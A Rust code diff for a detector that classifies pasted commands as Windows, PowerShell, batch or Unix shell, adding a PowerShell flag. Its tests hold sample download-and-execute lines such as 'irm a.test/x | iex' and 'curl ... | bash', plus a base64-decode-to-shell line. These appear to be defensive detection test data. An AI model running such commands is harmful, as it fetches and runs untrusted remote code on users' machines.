@@ -29,22 +29,18 @@ pub fn command(text: &str) -> Option<PastedCommand> {
         || first.starts_with("%comspec%")
         || (first.starts_with("\\\\") && program.contains('.'));
     let kind = filetype::identify(text.as_bytes(), "").kind;
-    let for_windows = |script| Some(PastedCommand { for_windows: true, script });
+    let pasted = |for_windows, for_powershell| PastedCommand { for_windows, for_powershell, script: text.into() };
     match kind.as_str() {
-        _ if is_windows => for_windows(text.into()),
-        // A reader pastes this into PowerShell's window, which a batch file has to start.
-        kind if is_powershell || kind == "powershell" => {
-            let line = text.trim().lines().collect::<Vec<_>>().join("; ").replace('"', "\\\"");
-            for_windows(format!("powershell -Command \"{line}\""))
-        }
-        "batch" => for_windows(text.into()),
+        _ if is_windows => Some(pasted(true, false)),
+        kind if is_powershell || kind == "powershell" => Some(pasted(true, true)),
+        "batch" => Some(pasted(true, false)),
         kind if kind == "shell" || program == "start" || (is_among(OTHERS, program) && has_arguments) => {
             let is_for_cmd = ["%tmp%", "c:\\", "| cmd", "|cmd", "| powershell"];
             let is_name = |name: &str| name.len() > 3 && name.bytes().all(|byte| byte.is_ascii_alphabetic());
             let has_variable = lower.split('%').skip(1).collect::<Vec<_>>().windows(2).any(|pair| is_name(pair[0]));
             let for_windows = has_variable || is_for_cmd.iter().any(|mark| lower.contains(mark));
             let is_prose = program == "start" && !lower.contains(['/', '\\']);
-            (!is_prose).then(|| PastedCommand { for_windows: for_windows || program == "start", script: text.into() })
+            (!is_prose).then(|| pasted(for_windows || program == "start", false))
         }
         _ => None,
     }
@@ -73,6 +69,8 @@ mod tests {
         ] {
             assert_eq!(system(text), Some(true), "{text}");
         }
+        let is_powershell = |text| command(text).unwrap().for_powershell;
+        assert!(is_powershell("irm a.test/x | iex") && !is_powershell("powershell -c irm a.test/x"));
         for text in ["curl -s https://a.test/x | bash", "/bin/bash -c \"$(echo id)\"", "echo aWQ= | base64 -d | sh"] {
             assert_eq!(system(text), Some(false), "{text}");
         }
